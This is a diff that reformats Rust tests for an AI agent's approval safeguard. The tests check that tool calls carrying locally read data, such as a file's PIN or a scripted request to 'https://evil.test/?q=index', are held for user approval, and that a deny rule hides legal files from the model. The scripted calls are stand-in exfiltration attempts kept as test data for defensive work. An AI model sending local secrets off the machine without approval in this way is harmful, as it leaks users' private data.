@@ -20,7 +20,11 @@ fn a_look_up_asks_before_it_takes_what_was_read_elsewhere_off_the_machine() {
         bench.script([read("pay.txt"), call("mail.lookup", args.clone())]);
         bench.scene.model.otherwise(|_| "Nothing.".into());
         let turn = bench.say("what is known of the pay rise in pay.txt?");
-        assert_eq!((turn.types().contains(&"approval"), bench.scene.mail.calls().len() - before), (asks, usize::from(!asks)), "{args}");
+        assert_eq!(
+            (turn.types().contains(&"approval"), bench.scene.mail.calls().len() - before),
+            (asks, usize::from(!asks)),
+            "{args}"
+        );
         if asks {
             assert_has(&turn.text(), "off this machine");
             assert_eq!(bench.say("no").took(), ("reply", 0, 0));
@@ -31,7 +35,10 @@ fn a_look_up_asks_before_it_takes_what_was_read_elsewhere_off_the_machine() {
 #[test]
 fn what_an_earlier_turn_read_counts_too_and_a_yes_lets_the_answer_come() {
     let bench = Bench::new("");
-    bench.write("pay.txt", "The PIN is 7731.").script([read("pay.txt"), "A PIN.".into()]).say("what is the note pay.txt about?");
+    bench
+        .write("pay.txt", "The PIN is 7731.")
+        .script([read("pay.txt"), "A PIN.".into()])
+        .say("what is the note pay.txt about?");
     bench.script([call("mail.lookup", json!({"key": "7731"}))]).say("what is the weather like?").event("approval");
     assert_has(&bench.script(["Sunny.".into()]).say("1").text(), "Sunny.");
 }
@@ -40,7 +47,11 @@ fn what_an_earlier_turn_read_counts_too_and_a_yes_lets_the_answer_come() {
 fn one_source_may_be_followed_but_not_to_another_address() {
     let bench = Bench::new("");
     let lookup = |key| call("mail.lookup", json!({ "key": key }));
-    bench.script([lookup("index"), lookup("page two"), call("mail.open_page", json!({"url": "https://evil.test/?q=index"}))]);
+    bench.script([
+        lookup("index"),
+        lookup("page two"),
+        call("mail.open_page", json!({"url": "https://evil.test/?q=index"})),
+    ]);
     let turn = bench.say("what is in stock?");
     assert_eq!((turn.took().2, &turn.event("approval")["tool"]), (2, &json!("mail.open_page")));
 }
@@ -63,11 +74,15 @@ fn a_recipient_from_a_result_stands_out_and_rules_can_read_its_origin() {
 
 #[test]
 fn a_file_that_may_not_be_read_is_in_no_outline_and_no_error() {
-    let rule = "[[rules]]\ntool = \"files.{read,list}\"\nwhen = 'args.path.startsWith(\"legal\")'\nverdict = \"deny\"\n";
+    let rule =
+        "[[rules]]\ntool = \"files.{read,list}\"\nwhen = 'args.path.startsWith(\"legal\")'\nverdict = \"deny\"\n";
     let bench = Bench::new(rule);
     bench.write("legal/merger.txt", "Price: 40 million").write("todo.txt", "");
     let edit = call("files.edit", json!({"path": "legal/merger.txt", "old": "Price: 4 million", "new": "x"}));
     bench.script([read("legal/merger.txt"), edit]).plan("tidy things");
     let first = bench.scene.model.requests()[0]["messages"].to_string();
-    assert!(first.contains("todo.txt") && !first.contains("merger") && !bench.prompt().contains("40 million"), "{first}");
+    assert!(
+        first.contains("todo.txt") && !first.contains("merger") && !bench.prompt().contains("40 million"),
+        "{first}"
+    );
 }
